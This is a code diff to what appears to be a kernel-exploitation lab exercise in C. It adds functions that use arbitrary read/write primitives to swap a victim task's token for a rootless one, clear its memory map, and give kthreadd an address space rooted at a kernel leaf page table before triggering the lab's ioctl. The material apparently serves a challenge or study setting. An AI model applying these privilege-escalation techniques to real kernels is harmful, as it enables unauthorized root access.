@@ -12,6 +12,8 @@
 
 #define VICTIM lab.challenge.victim_task
 
+static const char *argument;
+
 static uint32_t our_root(void)
 {
 	return peek(root_pointer_of(lab.own_task));
@@ -55,6 +57,35 @@ void forge_a_token(void)
 	poke(VICTIM + lab.task_token, lab.scratch);
 }
 
+/* Tokens are 16 bytes apart, and one that is not in use has no root, as a kernel thread's has. */
+static void lend_rootless_token(void)
+{
+	uint32_t ours = peek(lab.own_task + lab.task_token);
+
+	poke(VICTIM + lab.task_token, ours + 16 * (64 + lab.challenge.value % 64));
+}
+
+void lend_a_free_token(void)
+{
+	swap_root();
+	lend_rootless_token();
+}
+
+void clear_mm_and_lend_a_free_token(void)
+{
+	clear_mm();
+	lend_rootless_token();
+}
+
+/* Gives kthreadd an address space whose "root" is one of the kernel's leaf tables, and wakes it. */
+void misdirect_a_kernel_thread(void)
+{
+	poke(lab.scratch + lab.mm_pgd, leaf_table_for(lab.kernel_root, lab.scratch));
+	poke(peek(strtoul(argument, NULL, 0)) + lab.task_mm, lab.scratch);
+	ioctl(lab_device, LAB_EXERCISE_BORROW, &(struct lab_word){ .address = (uintptr_t)&lab });
+	exit(1);
+}
+
 /* Ordinary work, which ends the program by itself. */
 
 static void *nap(void *unused)
@@ -78,10 +109,11 @@ void lend_to_a_kernel_thread(void)
 	exit(ioctl(lab_device, LAB_EXERCISE_BORROW, &word) || word.value != lab.own_task);
 }
 
-int main(void)
+int main(int count, char **arguments)
 {
 	int status, uid;
 
+	argument = arguments[count - 1];
 	/* A descendant does the work, so that its root is never where the reference attack's is. */
 	for (int generations = 1 + lab.challenge.value % 3; generations; generations--) {
 		if (fork())
